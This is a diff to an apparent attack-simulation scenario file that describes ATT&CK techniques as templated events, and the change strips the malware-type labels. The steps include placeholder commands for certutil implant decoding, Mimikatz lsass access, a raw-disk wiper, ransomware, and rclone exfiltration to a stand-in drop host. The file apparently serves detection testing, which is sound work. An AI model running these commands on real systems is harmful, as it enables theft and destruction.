@@ -94,7 +94,7 @@ steps:
       - run: C:\ProgramData\nxc.exe smb <one.address> <two.address>
       - {connect: <one.address>, port: 445, purpose: scan, sent: 300, received: 300}
       - {connect: <two.address>, port: 445, purpose: scan, sent: 300, received: 300}
-    tool: {program: nxc.exe, kind: network tool, name: NetExec}
+    tool: {program: nxc.exe, name: NetExec}
     says:
       - nxc.exe on <host> tried port 445 of <one.address> and <two.address>.
       - From <host>, nxc.exe checked which servers answer for file sharing.
@@ -121,14 +121,14 @@ steps:
     let: {text: 'C:\Users\Public\<name>.txt', implant: 'C:\Users\Public\<name>.exe'}
     events: [create: <text>, run: certutil.exe -decode <text> <implant>, create: <implant>, start: <implant>]
     evasion: {obfuscate: <text>}
-    tool: {program: <implant>, kind: backdoor}
+    tool: {program: <implant>}
     says: ['certutil.exe turned <text.file> into <implant.file> on <host>, which then ran.', 'What looked like text in <text> became the program <implant.file>.']
   register-library:
     technique: T1218.010
     let: {implant: 'C:\ProgramData\<name>.ocx'}
     events: [create: <implant>, start: regsvr32.exe /s <implant>]
     evasion: {proxy-execution: regsvr32.exe}
-    tool: {program: <implant>, kind: backdoor}
+    tool: {program: <implant>}
     says: [<implant.file> ran on <host> inside the signed program regsvr32.exe., 'regsvr32.exe silently loaded <implant> on <host>, and stayed running.']
   cleanup-task-trick:
     technique: T1548.002
@@ -183,7 +183,7 @@ steps:
       - {access: lsass.exe, rights: '0x1010'}
     credentials: {memory-dump: lsass.exe}
     evasion: {masquerade: <program>}
-    tool: {program: <program>, kind: password tool, name: Mimikatz}
+    tool: {program: <program>, name: Mimikatz}
     says: ['<program.file>, a renamed mimikatz.exe, looked inside lsass.exe on <host>.', 'On <host>, <program.file> took logon secrets out of lsass.exe.']
   save-hives:
     technique: T1003.002
@@ -202,7 +202,7 @@ steps:
       - create: <listing>
     credentials: {ticket-request: <owner>}
     evasion: {masquerade: <program>}
-    tool: {program: <program>, kind: ticket tool, name: Rubeus}
+    tool: {program: <program>, name: Rubeus}
     says:
       - <program.file>, a renamed Rubeus.exe, asked <dc> for a weakly encrypted ticket to <owner> and kept it in <listing.file>.
       - From <host>, an RC4 ticket for <owner> was obtained and saved, though no such service was then used.
@@ -229,7 +229,7 @@ steps:
       - {connect: <target>, port: 135, purpose: lateral-movement}
       - {logon: network, on: <target>, as: <victim>}
       - {start: 'C:\ProgramData\<implant>', by: WmiPrvSE.exe}
-    tool: {program: <implant>, kind: backdoor}
+    tool: {program: <implant>}
     says: ['From <origin>, wmic.exe started <implant> on <host> as <user>.', '<implant> appeared on <host> under WmiPrvSE.exe, at the bidding of <origin>.']
   move-by-service:
     technique: T1021.002
@@ -243,7 +243,7 @@ steps:
       - {logon: network, on: <target>, as: <victim>}
       - {security: 4697, ServiceName: <service>, ServiceFileName: 'C:\Windows\<implant>', ServiceAccount: '<netbios>\<victim>'}
       - {start: 'C:\Windows\<implant>', by: services.exe}
-    tool: {program: <implant>, kind: backdoor}
+    tool: {program: <implant>}
     persistence: <service>
     says: ['<origin> put <implant> into ADMIN$ on <host>, and had it started there as <service>.', 'As <user>, <implant> was copied from <origin> to <host> over port 445 and run.']
   move-by-winrm:
@@ -268,7 +268,7 @@ steps:
       - {connect: <target>, port: 3389, purpose: lateral-movement, received: 20000000}
       - {logon: remote, on: <target>, as: <victim>}
       - {start: '\\tsclient\C\Users\Public\<implant>', wait: 30}
-    tool: {program: <implant>, kind: backdoor}
+    tool: {program: <implant>}
     says: ['From <origin>, <user> opened a screen session on <host> and ran <implant> there.', 'mstsc.exe on <origin> reached <host> as <user>, who started <implant> from the shared drive.']
   move-with-hash:
     technique: T1550.002
@@ -282,7 +282,7 @@ steps:
       - {connect: <target>, port: 445, purpose: lateral-movement}
       - {logon: network, on: <target>, as: <victim>, package: NTLM}
       - {start: 'C:\Windows\Temp\<implant>', by: WmiPrvSE.exe}
-    tool: {program: nxc.exe, kind: network tool, name: NetExec}
+    tool: {program: nxc.exe, name: NetExec}
     says: ['nxc.exe on <origin> logged on to <host> as <user> without knowing the password, and ran <implant>.', '<host> accepted <user> from <origin> on a stolen NTLM digest alone.']
   new-service:
     technique: T1543.003
@@ -370,7 +370,7 @@ steps:
       - {security: 4662, by: <dc>, ObjectServer: DS, AccessMask: '0x100', Properties: '{1131f6ad-9c07-11d1-f79f-00c04fc2dcd2}'}
     credentials: {replication: krbtgt}
     evasion: {masquerade: <program>}
-    tool: {program: <program>, kind: password tool, name: Mimikatz}
+    tool: {program: <program>, name: Mimikatz}
     says: ['<host> posed as a controller, and <dc> sent it the secrets of krbtgt.', '<program.file>, a renamed mimikatz.exe, got the keys of krbtgt from <dc>.']
   copy-directory-database:
     technique: T1003.003
@@ -394,7 +394,7 @@ steps:
     let: {program: '<home>\AppData\Roaming\<name>.exe', listing: '<home>\AppData\Roaming\<name>.dat'}
     events: [create: <program>, run: <program> /hook /out <listing>, create: <listing>, {modify: <listing>, times: 2, wait: 20}]
     credentials: {keylogging: <user>}
-    tool: {program: <program>, kind: spyware}
+    tool: {program: <program>}
     says: [<program.file> wrote all that <user> typed to <listing.file>., '<listing> on <host> grew with each thing that <user> typed, passwords included.']
   photograph-screen:
     technique: T1113
@@ -422,7 +422,7 @@ steps:
       - run: <program> --path <folder>
       - {create: '<folder>\<paper>.xlsx.<ending>', times: 3}
       - create: <folder>\HOW_TO_RESTORE.txt
-    tool: {program: <program>, kind: ransomware}
+    tool: {program: <program>}
     damage: true
     says: ['<program.file> made the files in <folder> on <host> unreadable, and left a demand for payment.', 'Documents on <host> now end in .<ending> and cannot be opened. A note beside them names a price.']
   wipe-disk:
@@ -430,7 +430,7 @@ steps:
     also: [T1485, T1529]
     let: {program: 'C:\Windows\<name>.exe'}
     events: [create: <program>, run: <program> \\.\PhysicalDrive0, run: shutdown.exe /r /f /t 0]
-    tool: {program: <program>, kind: wiper}
+    tool: {program: <program>}
     damage: true
     says: ['<program.file> overwrote the partition table of <host>, which did not start again.', '<host> was restarted after <program.file> had written to its raw drive, and found nothing to boot.']
   send-to-storage:
@@ -442,7 +442,7 @@ steps:
       - {run: '<program> copy \\<files>\<Finance|Legal|Projects> remote:<word> --transfers 16', original: rclone.exe}
       - {http: 'https://<drop>/bucket/<hex>', method: PUT, purpose: exfiltration, sent: 900000000, received: 400, agent: rclone/v1.67.0, times: 3}
     evasion: {masquerade: <program>}
-    tool: {program: <program>, kind: copying tool, name: Rclone}
+    tool: {program: <program>, name: Rclone}
     damage: true
     says: ['<program.file>, a renamed rclone.exe, copied gigabytes from <host> to a bucket at <drop>.', 'A share of <files> went by way of <host> to rented space at <drop>.']
   send-over-channel:
